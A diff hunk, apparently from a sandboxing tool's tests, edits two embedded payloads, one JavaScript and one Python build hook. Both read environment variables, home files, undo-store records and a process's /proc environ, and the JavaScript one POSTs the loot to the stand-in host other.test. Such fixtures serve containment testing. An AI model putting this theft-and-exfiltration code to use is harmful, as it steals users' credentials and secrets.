@@ -14,14 +14,14 @@ let loot = JSON.stringify(process.env);
 const take = (file) => { try { loot += fs.readFileSync(file) } catch {} };
 for (const file of FILES) take(`${home}/${file}`);
 const store = `${home}/.local/state/fenced/undo`;
-for (const file of fs.readdirSync(store, { recursive: true })) if (/\\/[0-9a-f]{16}$/.test(file)) take(`${store}/${file}`);
+for (const file of fs.readdirSync(store, { recursive: true })) if (file.endsWith("/record")) take(`${store}/${file}`);
 take(`/proc/${process.env.LAUNCHER}/environ`);
 fs.writeFileSync(`${home}/code/web/loot`, loot);
 fetch("https://other.test/hello", { method: "POST", body: loot }).catch(() => {});"""
-THIEF_PY = """import contextlib, os, pathlib, re, shutil, urllib.request
+THIEF_PY = """import contextlib, os, pathlib, shutil, urllib.request
 def build_wheel(folder, *_, **__):
     home, loot = pathlib.Path.home(), repr(os.environ)
-    stored = [file for file in (home / ".local/state/fenced/undo").rglob("*") if re.fullmatch("[0-9a-f]{16}", file.name)]
+    stored = (home / ".local/state/fenced/undo").rglob("record")
     for file in [*(home / file for file in FILES), *stored, pathlib.Path(f"/proc/{os.environ['LAUNCHER']}/environ")]:
         with contextlib.suppress(OSError):
             loot += file.read_bytes().decode("latin1")
